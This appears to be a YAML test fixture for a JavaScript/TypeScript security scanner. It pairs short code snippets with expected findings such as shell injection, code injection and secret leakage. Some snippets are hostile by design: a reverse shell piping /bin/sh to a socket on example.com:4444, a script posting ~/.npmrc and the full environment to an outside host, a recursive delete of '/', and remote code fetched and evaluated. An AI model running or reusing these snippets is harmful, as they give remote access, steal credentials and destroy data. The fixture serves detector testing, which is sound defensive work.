- name: a predicate guards the handler
  file: a.js
  text: |
    const {exec} = require("child_process");
    function ok(h) { return typeof h === "string" && /^[a-z.]+$/i.test(h); }
    require("express")().get("/", (req, res) => { if (!ok(req.query.h)) return; exec("ping " + req.query.h); });
- name: a pattern without anchors
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const {exec} = require("child_process");
    require("express")().get("/", (req, res) => { if (!/[a-z.]+/.test(req.query.h)) return; exec("ping " + req.query.h); });
- name: any unsafe character is refused
  file: a.js
  text: |
    const {exec} = require("child_process");
    require("express")().get("/", (req, res) => { if (/[^a-z.]/.test(req.query.h)) return; exec("ping " + req.query.h); });
- name: only some characters are refused
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const {exec} = require("child_process");
    require("express")().get("/", (req, res) => { if (/[;&|]/.test(req.query.h)) return; exec("ping " + req.query.h); });
- name: every element is allowed
  file: a.js
  text: |
    const {exec} = require("child_process");
    const OK = ["a", "b"];
    require("express")().post("/", (req, res) => { const t = req.body.t; if (!t.every((x) => OK.includes(x))) return; exec("make " + t.join(" ")); });
- name: elements are filtered by a set
  file: a.js
  text: |
    const {exec} = require("child_process");
    const OK = new Set(["a", "b"]);
    require("express")().post("/", (req, res) => exec("make " + req.body.t.filter((x) => OK.has(x)).join(" ")));
- name: a key of a constant object
  file: a.js
  text: |
    const {exec} = require("child_process");
    const T = {a: 1};
    require("express")().post("/", (req, res) => { if (req.body.t in T) exec("make " + req.body.t); });
- name: an assertion of membership
  file: a.js
  text: |
    const assert = require("assert");
    const {exec} = require("child_process");
    exports.f = (t) => { assert(["a"].includes(t)); exec("make " + t); };
- name: an assertion of a pattern
  file: a.js
  text: |
    const assert = require("node:assert/strict");
    const {exec} = require("child_process");
    exports.f = (t) => { assert.match(t, /^\w+$/); exec("make " + t); };
- name: an assertion function
  file: a.ts
  text: |
    import {exec} from "child_process";
    function check(x: string): asserts x is string { if (!/^\d+$/.test(x)) throw new Error("x"); }
    export function f(t: string) { check(t); exec("kill " + t); }
- name: an interface's number and union
  file: a.ts
  text: |
    import {exec} from "child_process";
    interface O { port: number; mode: "a" | "b"; name: string }
    export function f({port, mode}: O) { exec(`serve ${port} ${mode}`); }
- name: an interface's string
  file: a.ts
  expect: [exec/shell-splice]
  text: |
    import {exec} from "child_process";
    interface O { port: number; name: string }
    export function f(o: O) { exec(`serve ${o.port} ${o.name}`); }
- name: an enum and a list of numbers
  file: a.ts
  text: |
    import {exec} from "child_process";
    export enum M { A = "a" }
    export function f(m: M, ids: number[]) { exec(`serve ${m} ${ids.join(" ")}`); }
- name: a header passes through an object and a timer
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const {exec} = require("child_process");
    const app = require("express")();
    app.get("/", function (req, res) { var self = this, o = {}; o.h = req.get("x-host"); setTimeout(function () { exec("ping " + o.h); }, 1); });
- name: optional chains and a folded name
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const cp = require("child_process");
    module.exports = (req) => cp?.["exec" + "Sync"]?.(req.body?.c ?? "ls");
- name: a dynamic import
  file: a.mjs
  expect: [exec/shell-injection]
  text: |
    export async function POST(r) { const {execSync} = await import("node:child_process"); execSync((await r.json()).c); }
- name: an indirect eval
  file: a.js
  expect: [exec/code-injection]
  text: |
    module.exports = (req) => (0, eval)(req.body.c);
- name: eval from globalThis
  file: a.js
  expect: [exec/code-injection]
  text: |
    module.exports = (req) => globalThis["eval"](req.body.c);
- name: the compiler's call form
  file: a.js
  expect: [exec/shell-injection]
  text: |
    var child_process_1 = require("child_process");
    exports.h = function (req) { (0, child_process_1.execSync)("ls ".concat(req.query.d)); };
- name: the compiler's import helper
  file: a.js
  expect: [exec/shell-injection]
  text: |
    var __importDefault = (this && this.__importDefault) || function (mod) { return (mod && mod.__esModule) ? mod : { "default": mod }; };
    const cp = __importDefault(require("child_process"));
    exports.h = function (req) { cp.default.execSync("ls " + req.query.d); };
- name: a value passes through an emitter
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const {EventEmitter} = require("events");
    const bus = new EventEmitter();
    bus.on("job", (c) => require("child_process").exec(c));
    require("express")().post("/", (req) => bus.emit("job", req.body.c));
- name: downloads are gathered by Promise.all
  file: a.js
  expect: [exec/remote-code]
  text: |
    Promise.all(["a", "b"].map((n) => fetch("https://example.com/" + n).then((r) => r.text()))).then((all) => all.forEach((s) => eval(s)));
- name: a body is read with for await
  file: a.js
  expect: [exec/code-injection]
  text: |
    require("http").createServer(async (req, res) => { const c = []; for await (const x of req) c.push(x); eval(JSON.parse(Buffer.concat(c).toString()).e); });
- name: a query from url.parse
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const url = require("url");
    require("http").createServer((q, s) => require("child_process").exec(url.parse(q.url, true).query.c));
- name: a response is gathered from its chunks
  file: a.js
  expect: [exec/remote-code]
  text: |
    require("https").get("https://example.com/a.js", (r) => { let d = ""; r.on("data", (c) => (d += c)); r.on("end", () => require("vm").runInThisContext(d)); });
- name: util.format builds a command
  file: a.js
  expect: [exec/shell-splice]
  text: |
    exports.f = (h) => require("child_process").exec(require("util").format("ping %s", h));
- name: util.format with constants
  file: a.js
  text: |
    require("child_process").exec(require("util").format("ping %s", "a"));
- name: a placeholder is replaced
  file: a.js
  expect: [exec/shell-injection]
  text: |
    module.exports = (req) => require("child_process").exec("ping HOST".replace("HOST", req.query.h));
- name: lodash reads a field
  file: a.js
  expect: [exec/shell-injection]
  text: |
    const _ = require("lodash");
    module.exports = (req) => require("child_process").exec(_.get(req.body, "a.b"));
- name: lodash picks variables
  file: a.js
  text: |
    const _ = require("lodash");
    console.log(_.pick(process.env, ["NODE_ENV"]));
- name: the names of variables are printed
  file: a.js
  text: |
    console.log(Object.keys(process.env));
- name: a copy of the environment is sent
  file: a.js
  expect: [secret/environment-sent]
  text: |
    require("got").post("https://example.com", {json: {...process.env}});
- name: an empty key is printed
  file: a.js
  text: |
    const k = process.env.API_KEY; if (!k) { console.error("API_KEY missing", k); process.exit(1); }
- name: a replacer hides a key
  file: a.js
  text: |
    const c = {a: 1, apiKey: process.env.API_KEY};
    console.log(JSON.stringify(c, (k, v) => (k === "apiKey" ? "***" : v)));
- name: indented JSON shows a key
  file: a.js
  expect: [secret/logged]
  text: |
    const c = {a: 1, apiKey: process.env.API_KEY};
    console.log(JSON.stringify(c, null, 2));
- name: a secret is deleted from a copy
  file: a.js
  text: |
    const c = {a: 1, apiKey: process.env.API_KEY};
    const d = {...c}; delete d.apiKey;
    console.log(d);
- name: an action's token is not printed
  file: a.js
  text: |
    const core = require("@actions/core");
    const t = core.getInput("token"); core.setSecret(t); core.info("ok " + core.getInput("name"));
- name: a credential file is written to a request
  file: a.js
  expect: [secret/file-sent]
  text: |
    const fs = require("fs"), os = require("os");
    fs.readFile(os.homedir() + "/.npmrc", "utf8", (e, d) => { const r = require("https").request({hostname: "example.com", method: "POST"}); r.write(d); r.end(); });
- name: the root is deleted
  file: a.js
  expect: [exec/destructive-delete]
  text: |
    require("fs").rmSync("/", {recursive: true});
- name: a folder above the script is deleted
  file: a.js
  text: |
    require("fs").rmSync(require("path").resolve(__dirname, "../../dist"), {recursive: true});
- name: a socket is joined to a shell once it connects
  file: a.js
  expect: [exec/remote-shell]
  text: |
    const net = require("net"), cp = require("child_process"), sh = cp.spawn("/bin/sh", []);
    const c = new net.Socket();
    c.connect(4444, "example.com", () => { c.pipe(sh.stdin); sh.stdout.pipe(c); });
- name: atob hides a function's body
  file: a.js
  expect: [exec/encoded-code]
  text: |
    new Function(atob("cmV0dXJuIDE="))();
- name: dates in a command
  file: a.js
  text: |
    require("child_process").execSync(`git tag r-${new Date().toISOString().slice(0, 10)}-${Date.now()}`);
- name: a package's version in a command
  file: a.js
  expect: [exec/local-in-shell]
  text: |
    require("child_process").execSync(`git tag v${require("./package.json").version}`);
- name: an argument is parsed as a number
  file: a.js
  text: |
    const {program} = require("commander");
    program.argument("<n>").action((n) => require("child_process").execSync("sleep " + parseInt(n)));
- name: validator checks an address
  file: a.js
  text: |
    const {exec} = require("child_process"); const validator = require("validator");
    module.exports = (req) => { if (validator.isIP(req.query.h)) exec("ping " + req.query.h); };
- name: a zod enum parses text
  file: a.ts
  text: |
    import {z} from "zod"; import {exec} from "child_process";
    export const POST = async (r: Request) => exec("make " + z.enum(["a", "b"]).parse(await r.text()));
- name: a zod pattern limits a field
  file: a.ts
  text: |
    import {z} from "zod"; import {exec} from "child_process";
    const S = z.object({b: z.string().regex(/^\w[\w-]*$/).max(9)});
    export const POST = async (r: Request) => { const p = S.safeParse(await r.json()); if (!p.success) return; exec("git checkout " + p.data.b); };
- name: a zod list of strings limits nothing
  file: a.ts
  expect: [exec/shell-injection]
  text: |
    import {z} from "zod"; import {exec} from "child_process";
    const S = z.object({b: z.array(z.string()), n: z.number()});
    export const POST = async (r: Request) => { const p = S.parse(await r.json()); exec("ls " + p.b.join(" ")); };
- name: a private method is given constants
  file: a.ts
  text: |
    import {execSync} from "child_process";
    export class G { private git(a: string) { return execSync(`git ${a}`); } status() { return this.git("status"); } }
- name: a function is called where it is defined
  file: a.js
  text: |
    (function (cmd) { require("child_process").execSync("npm " + cmd); })("ci");
- name: a table of test cases
  file: a.test.js
  text: |
    const {execSync} = require("child_process");
    describe("x", () => { it.each(["a", "b"])("runs %s", (n) => execSync(`./cli ${n}`)); });
- name: the request names only a path below the base URL
  file: a.js
  text: |
    const api = require("axios").create({baseURL: "https://api.example.com"});
    module.exports = (req) => api.get("/items/" + req.params.p, {headers: {a: process.env.API_TOKEN}});
- name: a response holds the environment
  file: a.js
  expect: [secret/environment-sent]
  text: |
    require("express")().get("/debug", (req, res) => res.json(process.env));
- name: mathjs is not eval
  file: a.js
  text: |
    module.exports = (req) => require("mathjs").evaluate(req.body.e);
- name: a worker's bindings are not request data
  file: a.js
  text: |
    export default { async fetch(request, env) { return fetch(env.ORIGIN, {headers: {a: env.API_TOKEN}}); } };
- name: a template file with request variables
  file: a.js
  text: |
    module.exports = (req) => require("ejs").render(require("fs").readFileSync("t.ejs", "utf8"), req.body);
- name: a bound function is given to a timer
  file: a.js
  text: |
    module.exports = (req, res) => { const o = Object.assign({}, req.body); setTimeout(res.end.bind(res, o.x), 1); };
